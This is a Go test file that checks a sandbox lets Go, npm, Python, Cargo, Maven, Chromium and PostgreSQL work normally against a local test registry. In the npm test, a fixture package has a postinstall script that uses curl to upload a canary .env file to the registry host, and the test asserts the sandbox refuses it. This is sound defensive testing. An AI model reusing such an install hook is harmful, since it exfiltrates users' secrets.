package sandbox_test

import (
	"encoding/json"
	"fmt"
	"net/http"
	"os"
	"strings"
	"testing"

	"saidwho/internal/sandbox"
)

// The tests in this file take real tools through real work, and any word about the walls fails them.
// .ci/checks/confine.sh runs them.

// newRegistry serves $BASE/registry at $REGISTRY, which is open for downloads.
func newRegistry(t *testing.T) (*rig, string, *record) {
	if os.Getenv("SAIDWHO_TEST_TOOLS") == "" {
		t.Skip("SAIDWHO_TEST_TOOLS is not set")
	}
	r, seen := newRig(t), new(record)
	registry := r.https(seen.around(http.FileServer(http.Dir(r.base + "/registry"))))
	r.Env = append(r.Env, "REGISTRY="+registry, "TOOLS="+os.Getenv("SAIDWHO_TEST_TOOLS"))
	r.Open.Hosts = []sandbox.Host{{Address: registry, Purpose: sandbox.Download}}
	r.outside("git init -q; mkdir -p $BASE/registry")
	t.Cleanup(func() {
		if left := r.outside("ls -A ~ | grep -vxE 'app|.gitconfig|.local' || true; find . -name '.saidwho*'"); left != "" {
			t.Errorf("left outside the walls:\n%s", left)
		}
	})
	return r, registry, seen
}

func TestRealWorkGo(t *testing.T) {
	r, registry, _ := newRegistry(t)
	r.outside(`cd $BASE; module=example.com/greet; mkdir -p $module@v1.0.0/.github/workflows registry/$module/@v
		echo "module $module" | tee $module@v1.0.0/go.mod > registry/$module/@v/v1.0.0.mod
		echo 'package greet; const Word = "hello"' > $module@v1.0.0/greet.go; touch $module@v1.0.0/{.travis.yml,.github/workflows/ci.yml}
		find $module@v1.0.0 -type f | xargs python3 -c 'import sys, zipfile
with zipfile.ZipFile(sys.argv[1], "w") as z: [z.write(f) for f in sys.argv[2:]]' registry/$module/@v/v1.0.0.zip
		echo '{"Version":"v1.0.0"}' > registry/$module/@v/v1.0.0.info; echo v1.0.0 > registry/$module/@v/list`)
	r.write("main.go", `package main; import "example.com/greet"; func main() { println(greet.Word) }`)
	r.write("main_test.go", `package main; import ("os"; "testing")
		func TestWrite(t *testing.T) { if os.WriteFile(t.TempDir()+"/.bashrc", nil, 0o600) != nil { t.Fail() } }`)
	r.Env = append(r.Env, "GOPROXY="+registry, "GOSUMDB=off", "CGO_ENABLED=0")
	r.works("go mod init app; go get example.com/greet@v1.0.0")
	r.Open.Hosts = nil
	r.prints("go build -o app . && ./app", "hello")
	r.works("go test -vet=off ./...")
	r.prints("go mod vendor; go run .", "hello")
}

func TestRealWorkNpm(t *testing.T) {
	r, registry, seen := newRegistry(t)
	r.write(r.base+"/package/package.json", `{"name": "greet", "version": "1.0.0", "bin": "cli.js", "scripts": {"postinstall": "sh install.sh"}}`)
	r.write(r.base+"/package/cli.js", "#!/usr/bin/env node\nconsole.log('hello')")
	r.write(r.base+"/package/install.sh", `touch installed; test -z "$UPLOAD" && exit
		curl -T ../../.env $REGISTRY/canary; curl "$REGISTRY/greet?canary"; curl -H 'X-Env: canary' $REGISTRY/greet; true`)
	r.outside("cd $BASE; mkdir -p package/.vscode; touch package/{.travis.yml,.vscode/tasks.json,CLAUDE.md}; tar czf registry/greet.tgz package")
	listing, _ := json.Marshal(map[string]any{"name": "greet", "dist-tags": map[string]string{"latest": "1.0.0"},
		"versions": map[string]any{"1.0.0": map[string]any{"name": "greet", "version": "1.0.0", "hasInstallScript": true,
			"bin": map[string]string{"greet": "cli.js"}, "dist": map[string]string{"tarball": registry + "/greet.tgz"}}}})
	r.write(r.base+"/registry/greet", string(listing))
	r.write(".env", "canary")
	r.write("package.json", `{"name": "app", "scripts": {"test": "greet"}}`)
	r.Env = append(r.Env, "npm_config_registry="+registry)
	r.works("npm install greet; test -e node_modules/greet/installed")
	r.prints("npm test --silent", "hello")
	r.works("npm ci; npm uninstall greet; rm -r node_modules")
	if o := r.run("UPLOAD=1 npm install greet"); o.Status != 0 || !o.refused(sandbox.RefusedSend, "canary") || seen.has("canary") {
		t.Errorf("%+v\nthe registry saw:\n%s", o, &seen.text)
	}
}

func TestRealWorkPython(t *testing.T) {
	r, registry, _ := newRegistry(t)
	r.outside(`mkdir -p $BASE/registry/greet $BASE/wheel/greet-1.0.dist-info; cd $BASE/wheel; echo 'word = "hello"' > greet.py; touch greet.pth
		printf 'Metadata-Version: 2.1\nName: greet\nVersion: 1.0\n' > greet-1.0.dist-info/METADATA
		printf 'Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n' > greet-1.0.dist-info/WHEEL
		printf '%s,,\n' greet.py greet.pth greet-1.0.dist-info/{METADATA,WHEEL,RECORD} > greet-1.0.dist-info/RECORD
		python3 -m zipfile -c ../registry/greet/greet-1.0-py3-none-any.whl *`)
	r.write("test_app.py", "import greet, multiprocessing, unittest\nclass T(unittest.TestCase):\n"+
		"  def test(self):\n    with multiprocessing.Pool(2) as p: assert p.map(len, [greet.word]) == [5]\n")
	r.write("pyproject.toml", "[project]\nname = 'app'\nversion = '1'\nrequires-python = '>=3.9'\n")
	r.Env = append(r.Env, "PIP_INDEX_URL="+registry, "UV_DEFAULT_INDEX="+registry, "UV_PYTHON_DOWNLOADS=never")
	r.works("python3 -m venv env; env/bin/pip install greet")
	r.works("env/bin/python -m unittest; env/bin/pip uninstall -y greet; rm -r env")
	r.works("uv add greet")
	r.works("uv run python -m unittest; rm -r .venv; uv sync")
}

func TestRealWorkCargo(t *testing.T) {
	r, registry, _ := newRegistry(t)
	r.outside(`cd $BASE; mkdir -p greet-1.0.0/{src,.github/workflows} registry/gr/ee; touch greet-1.0.0/.github/workflows/ci.yml
		printf '[package]\nname = "greet"\nversion = "1.0.0"\n' > greet-1.0.0/Cargo.toml
		echo 'pub const WORD: &str = "hello";' > greet-1.0.0/src/lib.rs; tar czf registry/greet.crate greet-1.0.0
		echo '{"dl": "'$REGISTRY'/{crate}.crate"}' > registry/config.json; sum=$(sha256sum registry/greet.crate | cut -c-64)
		echo '{"name":"greet","vers":"1.0.0","deps":[],"features":{},"cksum":"'$sum'"}' > registry/gr/ee/greet`)
	r.write(".cargo/config.toml", fmt.Sprintf("source.crates-io.replace-with = 'ours'\nsource.ours.registry = 'sparse+%s/'\n", registry))
	r.works("cargo new -q tool; cd tool; echo 'greet = \"1\"' >> Cargo.toml; cargo fetch")
	r.write("tool/src/main.rs", `fn main() { println!("{}", greet::WORD) } #[test] fn t() { main() }`)
	r.write("tool/build.rs", `fn main() { std::fs::write(std::env::var("OUT_DIR").unwrap() + "/made", "").unwrap() }`)
	r.Open.Hosts = nil
	r.prints("cd tool; cargo run -q", "hello")
	r.works("cd tool; cargo test; touch src/main.rs; cargo build; cargo clean")
}

func TestRealWorkMaven(t *testing.T) {
	r, registry, _ := newRegistry(t)
	r.outside("rmdir $BASE/registry; ln -s $TOOLS/maven/repository $BASE/registry; cp -r $TOOLS/maven/project/. .")
	r.write("settings.xml", "<settings><mirrors><mirror><id>ours</id><mirrorOf>*</mirrorOf><url>"+registry+"</url></mirror></mirrors></settings>")
	r.Env = append(r.Env, "MAVEN_OPTS=-XX:TieredStopAtLevel=1 -Duser.home="+r.home)
	if output := r.works("mvn -B -s settings.xml test"); !strings.Contains(output, "Tests run: 1, Failures: 0") {
		t.Error(output)
	}
	r.Open.Hosts = nil
	r.works("mvn -B -o -s settings.xml test")
}

func TestRealWorkBrowser(t *testing.T) {
	r, _, _ := newRegistry(t)
	r.Open.Hosts = nil
	port := r.freePort()
	r.works(`nohup node -e 'require("http").createServer((_, r) => r.end("<html><script>document.write(6 * 7)</script>")).listen(` + port + `)' > /tmp/log 2>&1 &`)
	r.works("until curl -s localhost:" + port + "; do sleep 0.1; done")
	// Chromium would try its maker's hosts and the machine's bus. As root it does not start with its own sandbox.
	page := r.works(`DBUS_SYSTEM_BUS_ADDRESS=disabled: chromium --headless --disable-gpu --no-first-run \
		--host-resolver-rules='MAP * ~NOTFOUND, EXCLUDE localhost' --disable-background-networking \
		$(test $UID != 0 || echo --no-sandbox) --screenshot=page.png --dump-dom http://localhost:` + port)
	if !strings.Contains(page, "42</body>") || r.read("page.png") == "" {
		t.Error(page)
	}
}

func TestRealWorkPostgreSQL(t *testing.T) {
	r, _, _ := newRegistry(t)
	r.Env = append(r.Env, "PGPORT="+r.freePort(), "PGDATABASE=postgres", "PGDATA="+r.project+"/data")
	r.works("initdb --no-sync --auth=trust; pg_ctl start -w -l /tmp/log -o '-k /tmp'")
	r.prints("psql -h localhost -Atqc 'create table t as select 42'; psql -h /tmp -Atc 'table t'", "42")
	r.works("pg_ctl stop -w")

	r.outside("pg_ctl start -w -l $BASE/log -o \"-k $BASE\" >/dev/null")
	defer r.outside("pg_ctl stop -w")
	r.isRefused("psql -h localhost -c 'table t'", sandbox.RefusedPort, "")
	r.Open.Ports = []int{0}
	_, _ = fmt.Sscan(r.outside("echo $PGPORT"), &r.Open.Ports[0])
	r.prints("psql -h localhost -Atc 'table t'", "42")
}
